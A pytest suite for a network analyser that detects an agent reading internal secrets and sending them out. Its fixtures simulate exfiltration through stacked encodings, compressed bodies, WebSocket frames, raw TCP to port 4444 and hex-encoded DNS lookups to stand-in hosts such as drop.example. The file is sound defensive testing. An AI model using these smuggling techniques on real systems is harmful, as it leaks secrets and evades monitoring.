import base64
import gzip
import json
import random
import textwrap
import zlib
from urllib.parse import quote, quote_plus

import brotli
import pytest
import zstandard

from traffic import AGENT, METADATA, OUTSIDE, SECRET, WIKI, Net, http2_post, open_websocket, websocket_frame
from wire import RST, request, response

ENCODERS = {
    "hex": lambda data: data.hex().encode(),
    "HEX": lambda data: data.hex().upper().encode(),
    "hex spaced": lambda data: data.hex(" ").encode(),
    "hex colons": lambda data: data.hex(":").encode(),
    "base64": base64.b64encode,
    "base64url": lambda data: base64.urlsafe_b64encode(data).rstrip(b"="),
    "base64 lines": lambda data: "\r\n".join(textwrap.wrap(base64.b64encode(data).decode(), 20)).encode(),
    "base32": base64.b32encode,
    "percent": lambda data: quote(data).encode(),
    "percent all": lambda data: "".join(f"%{b:02x}" for b in data).encode(),
    "form": lambda data: quote_plus(data).encode(),
    "json": lambda data: json.dumps(data.decode()).encode() if data.isascii() else base64.b64encode(data),
    "gzip": gzip.compress,
    "zlib": zlib.compress,
}
CARRIERS = {
    "path": lambda net, data, **o: net.get("/" + quote(data), **o),
    "query": lambda net, data, **o: net.get("/?q=" + quote_plus(data), **o),
    "header": lambda net, data, **o: net.get("/", headers={"X-Note": quote(data)}, **o),
    "body": lambda net, data, **o: net.post(data, **o),
    "chunks": lambda net, data, **o: net.talk(OUTSIDE, 80, request("POST", "/", "d", {}, data, chunk=7), **o),
    "gzip body": lambda net, data, **o: net.post(gzip.compress(data), {"Content-Encoding": "gzip"}, **o),
    "http2": lambda net, data, **o: net.talk(OUTSIDE, 80, http2_post(data), b"", **o),
    "tcp": lambda net, data, **o: net.talk(OUTSIDE, 4444, b"\0" * 4 + data, b"", **o),
}
TOKEN = b"Zk3vQ9xLm2Tw7RpA5yHd8Ns4Kb6JcX1g"
WORDS = "the of invoice salary region north budget 2026 audit merger and to quarterly".split()


def prose(rng, size):
    return " ".join(rng.choice(WORDS) + str(rng.randrange(1000)) for _ in range(size // 8)).encode()


def chains(result):
    return [f for f in result.findings if f["rule"]["id"] == "exfil-chain"]


@pytest.mark.parametrize("seed", range(6))
def test_any_slice_in_any_nesting_and_carrier_is_proved_and_nothing_else(seed, analyse):
    rng, net, cases, innocent = random.Random(seed), Net(seed), {}, set()
    for n in range(1, 200):
        agent, make = f"10.20.0.{n}", rng.choice([lambda size: prose(rng, size), rng.randbytes])
        body, length = make(rng.randrange(200, 5000)), rng.choice([24, 25, 40] if make == rng.randbytes else [48, 150])
        source = body if n % 4 else make(len(body) + 300)
        at = rng.randrange(len(source) - length)
        data, names = source[at : at + length], rng.choices(list(ENCODERS), k=rng.randrange(4))
        for name in names:
            data = prose(rng, 16)[: rng.randrange(9)] + ENCODERS[name](data) + rng.choice([b"", b" end", b"zz"])
        carrier = rng.choice(list(CARRIERS))
        CARRIERS[carrier](net.read(body, agent=agent), data, agent=agent, mss=rng.choice([7, 100, 1448]))
        cases[agent] = (names, carrier, length)
        if source is not body:
            innocent.add(agent)
    proved = {f["source"]["ip"]: f["egret"]["chain"]["bytes"] for f in chains(analyse(net))}
    assert {agent: cases[agent] for agent in set(proved) ^ (set(cases) - innocent)} == {}
    assert [agent for agent in proved if abs(proved[agent] - cases[agent][2]) > 6] == []


def test_the_finding_tells_the_whole_story(analyse):
    result = analyse(Net().read().post(json.dumps({"a": base64.encodebytes(gzip.compress(SECRET)).decode()}).encode()))
    chain = result.one("exfil-chain")["egret"]["chain"]
    assert chain["origin_event"] == result.one("internal-access")["event"]["id"]
    assert (chain["origin"], chain["origin_path"], chain["origin_frame"]) == ("10.0.7.4:8080", "/config", 6)
    assert (chain["encoding"], chain["carrier"], chain["bytes"]) == (["gzip", "base64", "json"], "body", len(SECRET))


@pytest.mark.parametrize(
    "body, sent, is_leak",
    [
        (TOKEN, TOKEN[5:29], True),
        (TOKEN, TOKEN[5:28], False),
        (SECRET, SECRET[5:29], False),
        (b"Zk3vQ9xLm2Tw7RpA\n", b"Zk3vQ9xLm2Tw7RpA", True),
        (b"Zk3vQ9xLm2Tw7Rp", b"Zk3vQ9xLm2Tw7Rp", False),
        (b"Zk3vQ9xLm2Tw7RpA5y", b"Zk3vQ9xLm2Tw7RpA5", False),
        (b'{"user": "svc", "password": "Zk3vQ9xLm2Tw7RpA"}', b"Zk3vQ9xLm2Tw7RpA", True),
    ],
)
def test_how_little_is_proof(body, sent, is_leak, analyse):
    assert len(chains(analyse(Net().read(body).post(b"<" + sent + b">")))) == is_leak


@pytest.mark.parametrize(
    "coding, compress",
    [
        ("gzip", gzip.compress),
        ("deflate", zlib.compress),
        ("deflate", lambda data: zlib.compress(data)[2:-4]),
        ("br", brotli.compress),
        ("zstd", zstandard.compress),
        ("gzip, br", lambda d: brotli.compress(gzip.compress(d))),
        ("gzip", lambda data: data),
        ("unheard-of", lambda data: data),
    ],
)
def test_content_codings_on_both_legs(coding, compress, analyse):
    headers = {"Content-Encoding": coding}
    net = Net().wiki(compress(SECRET), headers=headers, mss=1).post(compress(SECRET), headers, mss=3)
    assert analyse(net).one("exfil-chain")["egret"]["chain"]["bytes"] >= len(SECRET) - 4


def test_websocket_fragments_and_compression(analyse):
    net, deflater = Net().wiki(SECRET), zlib.compressobj(wbits=-15)
    packed = [(deflater.compress(data) + deflater.flush(zlib.Z_SYNC_FLUSH))[:-4] for data in (b"hello", SECRET)]
    frames = [websocket_frame(packed[0], 0xC1), websocket_frame(packed[1][:9], 0x41), websocket_frame(b"", 0x89)]
    open_websocket(net).send(b"".join(frames) + websocket_frame(packed[1][9:], 0x80)).close()
    assert analyse(net).one("exfil-chain")["egret"]["chain"]["carrier"] == "websocket"


@pytest.mark.parametrize("offset", [65536 - 40, 900_000])
def test_a_compressed_leak_across_search_windows(offset, analyse):
    rng = random.Random(1)
    blob = base64.b64encode(gzip.compress(rng.randbytes(80_000) + SECRET))
    assert len(chains(analyse(Net().wiki(SECRET).post(b" " * offset + blob, mss=60000)))) == 1


def test_a_leak_in_pieces_folds_with_its_total(analyse):
    body = random.Random(2).randbytes(300)
    net = Net().wiki(body)
    for at in range(0, 300, 30):
        net.lookup(f"{body[at : at + 15].hex()}.{body[at + 15 : at + 30].hex()}.t.example")
    result = analyse(net)
    assert result.one("exfil-chain")["egret"]["chain"]["bytes"] == 30
    assert [(c["egret"]["repeats"], c["egret"]["chain"]["total_bytes"]) for c in result.closings] == [(9, 300)]


def test_the_origin_is_the_read_that_explains_most(analyse):
    net = Net().read().wiki(SECRET[:40] + b" and other things").post(SECRET)
    assert analyse(net).one("exfil-chain")["egret"]["chain"]["origin"] == "10.0.7.4:8080"


def test_a_reply_that_has_not_ended_is_remembered(analyse):
    net = Net()
    net.connect(WIKI, 8080).send(request("GET", "/events", WIKI)).reply(b"HTTP/1.1 200 OK\r\n\r\n" + SECRET)
    assert analyse(net.post(SECRET)).rules == ["exfil-chain"]


def test_an_echo_does_not_launder_an_earlier_read(analyse):
    net = Net().wiki(SECRET).talk(WIKI, 8080, request("POST", "/echo", WIKI, {}, SECRET), response(SECRET))
    assert analyse(net.post(SECRET)).rules == ["exfil-chain"]


@pytest.mark.parametrize(
    "minutes, config, agent, rules",
    [
        (14, "", AGENT, ["exfil-chain"]),
        (16, "limits: {credential_seconds: 900}", AGENT, []),
        (0, "", "10.20.0.16", []),
        (0, "  - {host: drop.example}", AGENT, ["exfil-chain"]),
        (0, "  - {host: drop.example, rules: exfil-chain}", AGENT, []),
        (0, f"  - {{to: {WIKI}, remember: false}}", AGENT, []),
    ],
)
def test_who_remembers_what_and_for_how_long(minutes, config, agent, rules, analyse):
    assert analyse(Net().wiki(SECRET).wait(minutes * 60).post(SECRET, agent=agent), config=config).rules == rules


@pytest.mark.parametrize(
    "server, body, is_leak", [(WIKI, TOKEN * 9, False), ("10.0.7.4", TOKEN, True), (WIKI, SECRET, True)]
)
def test_a_reply_to_an_outside_caller_leaks_only_a_credential_or_a_reported_read(server, body, is_leak, analyse):
    net = Net().read(body, server).talk(AGENT, 7860, request("GET", "/", AGENT), response(body), agent=OUTSIDE)
    assert len(chains(analyse(net))) == is_leak


LINK = "/reports/2026/annual-summary-7f3a9c?section=finance&lang=en-GB"
BROWSER = "Mozilla/5.0 (X11; Linux x86_64; rv:128.0) Gecko/20100101 Firefox/128.0"
JPEG = b"\xff\xd8\xff\xdb\x00\x43" + bytes(range(65)) + b"\xff\xda\x00\x02"
SOAP = b'<?xml version="1.0" encoding="UTF-8"?>\n<soap:Envelope xmlns:soap="http://schemas.xmlsoap.org/soap/envelope/">'
HTML = b'<!DOCTYPE html>\n<html lang="en">\n<head>\n<meta charset="utf-8">\n<title>'
JWT = "eyJhbGciOiJIUzI1NiIsInR5cCI6IkpXVCJ9.eyJ"


@pytest.mark.parametrize(
    "page, action",
    [
        (f'<a href="http://docs.example{LINK}">'.replace("&", "&amp;"), lambda net: net.get(LINK, "docs.example")),
        (
            json.dumps(f"https://docs.example{LINK}").replace("/", "\\/"),
            lambda net: net.get(LINK + "&p=2", "docs.example"),
        ),
        (f"See [it](http://docs.example{LINK}#top).", lambda net: net.get(LINK, "docs.example")),
        (f"http://docs.example{LINK}", lambda net: net.get("/a", headers={"Referer": f"http://docs.example{LINK}"})),
        (
            "ask billing-gateway.eu-west.partner.example",
            lambda net: net.lookup("billing-gateway.eu-west.partner.example"),
        ),
        (
            "billing-gateway.partner.example",
            lambda net: net.lookup("billing-gateway.partner.example.svc.cluster.local"),
        ),
        (
            "host: billing-gateway.eu-west.partner.example",
            lambda net: net.tls("billing-gateway.eu-west.partner.example", 9),
        ),
        (f"send {BROWSER} please", lambda net: net.get("/", headers={"User-Agent": BROWSER})),
        (
            "our tool is corp-crawler/3.2 (+ops contact)",
            lambda n: n.get("/", headers={"User-Agent": "corp-crawler/3.2 (+ops contact)"}),
        ),
        (SOAP + b"<a>1</a>", lambda net: net.post(SOAP + b"<b>2</b>")),
        (HTML + b"Wiki", lambda net: net.post(HTML + b"Mine")),
        (
            b'{"jsonrpc": "2.0", "id": 1, "result": {}}',
            lambda net: net.post(b'{"jsonrpc": "2.0", "id": 1, "method": "x"}'),
        ),
        (JPEG + bytes(range(100, 200)), lambda net: net.post(base64.b64encode(JPEG + bytes(range(200, 100, -1))))),
        (f"use {JWT}hIjoxfQ.c2ln", lambda net: net.get("/", headers={"Authorization": f"Bearer {JWT}iIjoyfQ.b3Ro"})),
        ("a" + "=-" * 50 + "b", lambda net: net.post(b"=-" * 50)),
    ],
)
def test_ordinary_behaviour_is_no_leak(page, action, analyse):
    assert analyse(action(Net().read(page if isinstance(page, bytes) else page.encode()))).rules == ["internal-access"]


@pytest.mark.parametrize(
    "action",
    [
        lambda net: net.get("/" + LINK.encode().hex(), "docs.example"),
        lambda net: net.get(LINK + "&x=" + SECRET.hex(), "docs.example"),
        lambda net: net.get("/", headers={"User-Agent": "q8ZrT3vXw1LpK9sNf4HdY7cB"}),
        lambda net: net.lookup("q8ZrT3vXw1LpK9sNf4HdY7cB.drop.example"),
        lambda net: net.post(SOAP + SECRET),
    ],
)
def test_the_excuses_hide_no_leak(action, analyse):
    assert len(chains(analyse(action(Net().read(SOAP + SECRET + f" http://docs.example{LINK}".encode()))))) == 1


def test_own_words_and_model_replies_are_no_leak(analyse):
    words = "what changed in the quarterly budget for the northern region"
    net = Net().talk(
        WIKI, 8080, request("GET", "/?q=" + quote_plus(words), WIKI), response(f"No hit: {words}".encode())
    )
    answer = json.dumps({"choices": [{"message": {"content": SECRET.decode()}}]}).encode()
    net.talk(WIKI, 8080, request("POST", "/llm", WIKI, {}, b'{"messages": []}'), response(answer))
    assert analyse(net.post(words.encode()).post(SECRET)).rules == []


@pytest.mark.parametrize("name, is_leak", [("Token", False), ("SecretAccessKey", True)])
def test_a_signed_request_may_carry_the_session_token_only(name, is_leak, analyse):
    rng = random.Random(3)
    keys = {
        "SecretAccessKey": base64.b64encode(rng.randbytes(30)).decode(),
        "Token": "IQoJb3JpZ2luX2Vj" + rng.randbytes(200).hex(),
    }
    headers = {"Authorization": "AWS4-HMAC-SHA256 Credential=x, Signature=0a", "X-Amz-Security-Token": keys[name]}
    net = Net().read(json.dumps(keys).encode(), METADATA, 80).get("/bucket/key", headers=headers)
    assert len(chains(analyse(net))) == is_leak


@pytest.mark.parametrize("flooder, server", [(AGENT, WIKI), (AGENT, "10.0.7.9"), ("10.20.0.16", "10.0.7.9")])
def test_large_reads_do_not_flush_a_secret(flooder, server, analyse):
    rng, net = random.Random(4), Net().read()
    for _ in range(30):
        last = rng.randbytes(100_000)
        net.read(last, server, agent=flooder, mss=60000)
    net.post(SECRET).post(last[:100], agent=flooder)
    result = analyse(net, config="limits: {proof_bytes: 1MiB, agent_proof_bytes: 1MiB}")
    assert {f["egret"]["chain"]["origin"] for f in chains(result)} == {"10.0.7.4:8080", f"{server}:8080"}
    assert "reads forgotten early" in result.stderr


@pytest.mark.parametrize(
    "page, target",
    [
        (
            '<a href="http://docs.example/o\'reilly/annual-summary-7f3a9c-finance">',
            "/o'reilly/annual-summary-7f3a9c-finance",
        ),
        ("[x](http://docs.example/annual-summary-7f3a9c_(finance))", "/annual-summary-7f3a9c_(finance)"),
        ("1,docs.example/annual-summary-7f3a9c-finance,2", "/annual-summary-7f3a9c-finance/"),
    ],
)
def test_a_link_whose_end_is_unclear_is_still_a_link(page, target, analyse):
    assert analyse(Net().read(page.encode()).get(target, "www.docs.example")).rules == ["internal-access"]


def test_the_shape_of_json_and_a_quoted_echo_are_no_leak(analyse):
    shape, words = b'", "created_at": "2026-02-', 'what "changed" in the budget for "the north" this year'
    net = Net().wiki(b'{"a": "b' + shape + b'11"}').post(b'{"c": "d' + shape + b'25"}')
    net.talk(WIKI, 8080, request("GET", "/?q=" + quote_plus(words), WIKI), response(json.dumps(words).encode()))
    assert analyse(net.post(json.dumps(words).encode())).rules == []


@pytest.mark.parametrize(
    "page", ["<password>%s</password>", "url: postgres://svc:%s@db/x", "password      = %s # prod"]
)
def test_a_short_credential_in_other_formats(page, analyse):
    word = "Zk3vQ9xLm2Tw7RpA"
    assert analyse(Net().wiki((page % word).encode()).post(word.encode())).rules == ["exfil-chain"]


def test_a_secret_that_looks_like_parameters_is_not_shown(analyse):
    word = "Zk3v&Q9xL=m2Tw&7RpA=b5Yc&e8"
    result = analyse(Net().read(word.encode()).get(f"/{word[:4]}/{word[5:9]}?{word}"))
    assert len(chains(result)) == 1 and "Q9xL" not in result.stdout


@pytest.mark.parametrize("later", [0, 5])
def test_a_leak_does_not_overtake_a_read_that_lost_a_packet(later, analyse):
    net = Net().wiki(SECRET)
    del net.packets[3]
    assert analyse(net.post(SECRET).wait(later).lookup("a.example")).rules == ["exfil-chain"]


def test_a_forged_reset_does_not_end_a_websocket(analyse):
    net = Net().wiki(SECRET)
    tcp = open_websocket(net)
    tcp.segment(True, RST)
    net.wait(100)
    tcp.send(websocket_frame(SECRET))
    assert analyse(net).rules == ["exfil-chain"]


def test_own_words_that_were_sent_compressed_are_no_leak(analyse):
    asked = request("POST", "/echo", WIKI, {"Content-Encoding": "gzip"}, gzip.compress(SECRET))
    assert analyse(Net().talk(WIKI, 8080, asked, response(SECRET)).post(SECRET)).rules == []


def test_a_long_link_that_arrives_in_two_pieces_is_still_a_link(analyse):
    net, target = Net(), "/" + random.Random(1).randbytes(200).hex()
    page = response(f"see http://docs.example{target} now".encode())
    tcp = net.connect(WIKI, 8080).send(request("GET", "/", WIKI)).reply(page[:-50])
    net.get("/meanwhile")
    tcp.reply(page[-50:])
    assert analyse(net.get(target, "docs.example")).rules == []


@pytest.mark.parametrize(
    "compress",
    [
        gzip.compress,
        lambda data: gzip.compress(data[:30]) + gzip.compress(data[30:]),
        lambda data: gzip.compress(data)[:-8] + bytes(8),
        lambda data: gzip.compress(bytes(70000) + data),
    ],
    ids=["whole", "two members", "wrong checksum", "large"],
)
def test_gzip_that_comes_in_one_piece(compress, analyse):
    headers = {"Content-Encoding": "gzip"}
    net = Net().wiki(compress(SECRET), headers=headers).post(compress(SECRET), headers)
    assert analyse(net).one("exfil-chain")["egret"]["chain"]["bytes"] >= len(SECRET)


def test_a_compressed_reply_is_remembered_as_far_as_it_has_come(analyse):
    net, deflater, later = Net(), zlib.compressobj(wbits=31), random.Random(1).randbytes(200).hex().encode()
    tcp = net.connect(WIKI, 8080).send(request("GET", "/events", WIKI))
    tcp.reply(b"HTTP/1.1 200 OK\r\nContent-Encoding: gzip\r\n\r\n")
    for part, server in ((SECRET, "203.0.113.1"), (later, "203.0.113.2")):
        tcp.reply(deflater.compress(part) + deflater.flush(zlib.Z_SYNC_FLUSH))
        net.talk(server, 80, request("POST", "/", server, {}, part))
    chains = [f for f in analyse(net).findings if f["rule"]["id"] == "exfil-chain"]
    assert [f["destination"]["ip"] for f in chains] == ["203.0.113.1", "203.0.113.2"]


@pytest.mark.parametrize("unit", [b"\0", b" ", b"ab", b"0,1,0;\n", b'{"id":null,"ok":true},'])
@pytest.mark.parametrize("units_read", [40, 1000, 40000])
def test_padding_on_both_legs_does_not_hide_a_leak(unit, units_read, analyse):
    net = Net().wiki(unit * units_read + SECRET).post(unit * (50000 // len(unit)) + b"!" + SECRET)
    assert analyse(net).one("exfil-chain")["egret"]["chain"]["bytes"] >= len(SECRET)
